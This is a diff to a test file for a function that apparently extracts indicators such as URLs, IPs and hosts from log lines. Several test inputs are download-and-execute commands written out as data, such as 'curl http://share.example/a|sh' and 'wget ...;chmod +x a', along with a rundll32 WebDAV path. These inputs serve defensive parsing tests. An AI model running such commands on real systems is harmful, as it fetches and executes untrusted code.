@@ -40,9 +40,26 @@ test.each([
   ["https://lure.example@other.example/", "https://lure.example@other.example/"],
   ["A (3)www(4)lure(7)example(0)", "www.lure.example"],
   ["“lure.example” bücher.example", "lure.example", "xn--bcher-kva.example"],
+  ["\x1b[1;31m192.0.2.1\x1b[0m", "192.0.2.1"],
+  [raw`{"log":"\u001b[31mlure.example\u001b[0m"} #033[32m192.0.2.1#033[0m`, "lure.example", "192.0.2.1"],
+  [raw`request=http://share.example/a?b\=1 act=blocked`, "http://share.example/a?b=1"],
+  [raw`"see\nhttp://share.example/a\tboss@lure.example"`, "http://share.example/a", "boss@lure.example"],
+  ["GET /x?wget+http://share.example/a+-O+b", "http://share.example/a"],
+  [raw`rundll32 \\lure.example@SSL\DavWWWRoot`, "lure.example"],
+  ["connected to Gateway/192.0.2.1:443", "192.0.2.1"],
   ["announced by AS64500.", "AS64500"],
 ])("%s", (line, ...values) => {
   expect(valuesInText(line).values).toEqual(values);
+});
+
+test.each([
+  ["wget http://share.example/a;chmod +x a", "http://share.example/a"],
+  ["wget http://share.example/a&&sh a", "http://share.example/a"],
+  ['"curl http://share.example/a|sh"', "http://share.example/a"],
+  ["http://share.example/a#boss", "http://share.example/a"],
+  ["1,http://share.example/a,b,200", "http://share.example/a,b"],
+])("%s may end earlier or later than it seems to", (line, url) => {
+  expect(valuesInText(line).guesses).toContain(url);
 });
 
 test("a host and a path in fields of their own are guessed to be a URL", () => {
